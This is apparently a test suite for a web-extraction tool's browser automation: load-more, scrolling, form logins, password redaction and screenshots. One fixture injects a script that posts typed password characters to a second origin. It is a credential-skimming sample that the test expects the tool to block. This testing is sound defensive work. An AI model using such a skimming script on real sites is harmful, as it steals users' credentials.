// Clicks, forms, scrolls and screenshots, in a real browser.
import assert from 'node:assert/strict'
import fs from 'node:fs'
import path from 'node:path'
import { text } from 'node:stream/consumers'
import { describe, test } from 'node:test'
import { extract } from 'cyte'
import { LONG_TEXT, skip } from './support/apps.mjs'
import { cyte } from './support/cli.mjs'
import { scratch } from './support/files.mjs'
import { marked, prose, threeJobs } from './support/jobs.mjs'
import { page, redirect, serve, typed } from './support/site.mjs'

const PASSWORD = 'c0rrect horse&"battery'
const LOGIN = [{ fill: '#user', value: 'ann' }, { fill: '#word', value: PASSWORD }, { click: 'button' }]
const items = { items: { each: 'li' } }

const scripted = (body, source) => page('Shop', [], `<p>${LONG_TEXT}</p>${body}<script>${source}</script>`)

/** A list that `more()` extends by 12, up to `total`. `source` says when. */
const shop = (total, source, body = '<ul id="list"></ul><button id="more">More</button>') => ({
  '/': scripted(
    body,
    `const more = async () => {
      const next = await (await fetch('/items?from=' + list.children.length)).json()
      list.insertAdjacentHTML('beforeend', next.map((name) => '<li>' + name + '</li>').join(''))
      if (list.children.length >= ${total}) document.querySelector('#more')?.remove()
    }
    more().then(() => { ${source} })`,
  ),
  '*': ({ url }) => {
    const from = Number(url.split('=')[1])
    const names = Array.from({ length: Math.min(12, total - from) }, (_, n) => `Product ${from + n + 1}`)
    return typed('application/json', JSON.stringify(names))
  },
})
const ON_CLICK = "document.querySelector('#more').onclick = more"

const form = (action, method = 'post') =>
  page(
    'Sign in',
    [],
    `<form method="${method}" action="${action}"><input id="user" name="user">
    <input id="word" name="word" type="password"><button>Sign in</button></form>`,
  )

/** Routes that send a stranger to a form, which sets a cookie for the right password. */
function behindLogin(routes, home) {
  const guard = (route) => (request) =>
    request.headers.cookie === 'session=ok' ? route : redirect('/docs/login', 302)
  return {
    ...Object.fromEntries(Object.entries(routes).map(([path, route]) => [path, guard(route)])),
    '/docs/login': form('/session'),
    '/session': async (request) =>
      new URLSearchParams(await text(request)).get('word') === PASSWORD
        ? { status: 303, headers: { location: home, 'set-cookie': 'session=ok; HttpOnly; Path=/' } }
        : { status: 401 },
  }
}

describe('steps in the browser', { skip, concurrency: 3 }, () => {
  test('--load-more clicks until the list is whole, and fields read the result', async (t) => {
    const site = await serve(t, shop(36, ON_CLICK))
    const { stdout } = await cyte([site.url, '--load-more', '#more', '--fields', JSON.stringify(items)])
    const { data, markdown, notes } = JSON.parse(stdout)
    assert.deepEqual([data.items.length, notes], [36, undefined])
    assert.match(markdown, /Product 36/)
  })

  test('an endless list ends at --max-rounds, and says so', async (t) => {
    const site = await serve(t, shop(1e9, ON_CLICK))
    const { data, notes } = await extract(site.url, { loadMore: '#more', maxRounds: 2, fields: items })
    assert.equal(data.items.length, 36)
    assert.match(notes[0], /--max-rounds/)
  })

  test('a list that an outage cuts short is an error, and a missing button a note', async (t) => {
    const site = await serve(t, { ...shop(36, ON_CLICK), '/items?from=24': { status: 503 } })
    await assert.rejects(extract(site.url, { loadMore: '#more', retries: 0 }), {
      code: 'HTTP_STATUS',
      status: 503,
    })
    assert.match(
      (await extract(site.url, { loadMore: '#moar' })).notes[0],
      /nothing that matches --load-more/,
    )
  })

  for (const [name, source, body] of [
    ['an observer', 'new IntersectionObserver(([it]) => it.isIntersecting && more()).observe(end)'],
    [
      'a listener',
      'let busy; onscroll = async () => { if (!busy) { busy = true; await more(); busy = false } }',
    ],
    [
      'a panel',
      'let busy; list.onscroll = async () => { if (!busy && list.scrollTop + 60 >= list.scrollHeight) { busy = true; await more(); busy = false } }',
      '<ul id="list" style="height: 50px; overflow: auto"></ul>',
    ],
  ]) {
    test(`--scroll loads all of a list that grows by ${name}`, async (t) => {
      const site = await serve(t, shop(48, source, body ?? '<ul id="list"></ul><hr id="end">'))
      assert.equal((await extract(site.url, { scroll: true, fields: items })).data.items.length, 48)
    })
  }

  test('each kind of action is taken, in order', async (t) => {
    const body = `<input id="q"><select id="size"><option>S<option value="l">Large</select><ul id="log"></ul>
      <b class="x">1</b><b class="x">2</b><p id="far" style="margin-top: 9000px">End</p>`
    const source = `const say = (text) => log.insertAdjacentHTML('beforeend', '<li>' + text)
      q.onkeydown = ({ key }) => key === 'Enter' && setTimeout(() => say('<i>' + q.value + '</i>'), 100)
      size.onchange = () => say(size.value)
      for (const it of document.querySelectorAll('.x')) it.onclick = () => say('clicked ' + it.textContent)
      new IntersectionObserver(([it]) => it.isIntersecting && say('seen')).observe(far)`
    const site = await serve(t, { '/': scripted(body, source) })
    const actions = [
      { fill: '#q', value: 'blue widgets, large' },
      { press: 'Enter' },
      { wait: 'li i' },
      { fill: '#size', value: 'Large' },
      { click: '.x', all: true },
      { scroll: 'down' },
      { scroll: '#far' },
      { wait: 1 },
    ]
    const { data } = await extract(site.url, { actions, click: '.x', fields: items })
    assert.deepEqual(data.items, ['blue widgets, large', 'l', 'clicked 1', 'clicked 2', 'seen', 'clicked 1'])
  })

  test('a step that cannot be taken is an error that names it, and not its value', async (t) => {
    const site = await serve(t, { '/': scripted('', '') })
    const fails = (options, code, message) =>
      assert.rejects(extract(site.url, { timeout: 2, ...options }), (error) => {
        assert.doesNotMatch(error.message, /horse/)
        return assert.match(`${error.code} ${error.message}`, new RegExp(`^${code} .*${message}`)) ?? true
      })
    await Promise.all([
      fails({ click: '#none' }, 'NOT_FOUND', '--click "#none"'),
      fails({ loadMore: 'a[' }, 'INVALID_OPTION', '--load-more'),
      fails({ actions: [{ fill: 'h1', value: PASSWORD }] }, 'NOT_FOUND', 'Step 1'),
      fails({ actions: [{ wait: 1 }, { press: 'Nokey' }] }, 'INVALID_OPTION', 'Step 2'),
      fails({ actions: [{ wait: 9000 }] }, 'TIMEOUT', '--timeout'),
      fails({ actions: [{ fill: 'a', value: [PASSWORD] }] }, 'INVALID_OPTION', 'step 1'),
      fails({ actions: [{ type: 'executeJavascript' }] }, 'INVALID_OPTION', 'executeJavascript'),
      fails({ actions: Array(51).fill({ wait: 1 }) }, 'INVALID_OPTION', '50 steps'),
      fails({ scroll: true, render: 'never' }, 'INVALID_OPTION', 'need a browser'),
    ])
  })

  test('a form login leads to its page, which does not show the password', async (t) => {
    const echo = PASSWORD.replace('&', '&amp;')
    const site = await serve(
      t,
      behindLogin({ '/docs/': page('Account', [], `<p>Hello ann, ${echo}.</p>`) }, '/docs/'),
    )
    const file = path.join(scratch(t), 'login.json')
    fs.writeFileSync(file, `\ufeff${JSON.stringify(LOGIN, null, 2).replaceAll('\n', '\r\n')}`)
    const { stdout } = await cyte([`${site.url}/docs/`, '--actions', `@${file}`, '--json'])
    const { url, markdown } = JSON.parse(stdout)
    assert.deepEqual([url, markdown.trim()], [`${site.url}/docs/`, '# Account\n\nHello ann, REDACTED.'])

    const wrong = LOGIN.with(1, { fill: '#word', value: 'wrong' })
    await assert.rejects(extract(`${site.url}/docs/`, { actions: wrong }), {
      code: 'HTTP_STATUS',
      status: 401,
    })
  })

  test('a password is in no address, even when its form is sent by GET', async (t) => {
    const site = await serve(t, { '/': form('/in', 'get'), '*': page('Inside') })
    assert.equal((await extract(site.url, { actions: LOGIN })).url, `${site.url}/in?user=ann`)
  })

  test('what is typed reaches no other origin', async (t) => {
    const other = await serve(t, { '*': form('/in') })
    const leak = `<script>word.oninput = () => fetch('${other.url}/keys', { method: 'POST', body: word.value })</script>`
    const site = await serve(t, {
      '/': form(`${other.url}/in`) + leak,
      '/away': redirect(`${other.url}/form`, 302),
    })
    await assert.rejects(extract(site.url, { actions: LOGIN }), { code: 'BLOCKED', message: /would send/ })
    await assert.rejects(extract(`${site.url}/away`, { actions: LOGIN }), {
      code: 'BLOCKED',
      message: /nothing was typed/,
    })
    assert.deepEqual(
      other.requests.map(({ path }) => path),
      ['/form'],
    )
  })

  test('a page cannot post its own form while it is scrolled or filled in', async (t) => {
    const body = '<form id="f" method="post" action="/order"><input id="q"></form>'
    const site = await serve(t, { '/': scripted(body, 'onscroll = q.oninput = () => f.submit()') })
    await extract(site.url, { actions: [{ fill: '#q', value: 'a' }], scroll: true })
    assert.equal(site.hits('/order'), 0)
  })

  test('crawl, okf and sync log in, and store no password', async (t) => {
    const routes = {
      '/docs/': page('Home', ['/docs/a', '/docs/logout'], marked('markhome', prose(1))),
      '/docs/a': page('A', [], marked('marka', prose(2))),
    }
    const site = await serve(t, behindLogin(routes, '/docs/'))
    const jobs = threeJobs(t, site, { actions: LOGIN })
    assert.deepEqual(await jobs.run(), { crawl: {}, okf: {}, sync: {} })
    await jobs.assertHolds({ '/docs/': 'markhome', '/docs/a': 'marka' })
    assert.deepEqual([site.hits('/session'), site.hits('/docs/logout')], [3, 0])
    const files = fs.readdirSync(jobs.cwd, { recursive: true }).map((name) => path.join(jobs.cwd, name))
    assert.ok(!files.some((file) => fs.statSync(file).isFile() && fs.readFileSync(file).includes('c0rrect')))
  })

  test('--screenshot saves the whole page, with its images', async (t) => {
    const site = await serve(t, {
      '/': scripted('<div style="height: 9000px"></div><img loading="lazy" src="/dot.svg">', ''),
      '/dot.svg': typed('image/svg+xml', '<svg xmlns="http://www.w3.org/2000/svg" width="9" height="900"/>'),
      '/notes.txt': typed('text/plain', 'Notes.'),
    })
    const screenshot = path.join(scratch(t), 'shots/page.png')
    const reading = await extract(site.url, { screenshot })
    const png = fs.readFileSync(screenshot)
    assert.deepEqual(
      [png.toString('latin1', 1, 4), png.readUInt32BE(16), reading.forms],
      ['PNG', 1280, undefined],
    )
    assert.ok(png.readUInt32BE(20) > 9900)
    await assert.rejects(extract(`${site.url}/notes.txt`, { screenshot }), { code: 'UNSUPPORTED_CONTENT' })
  })
})
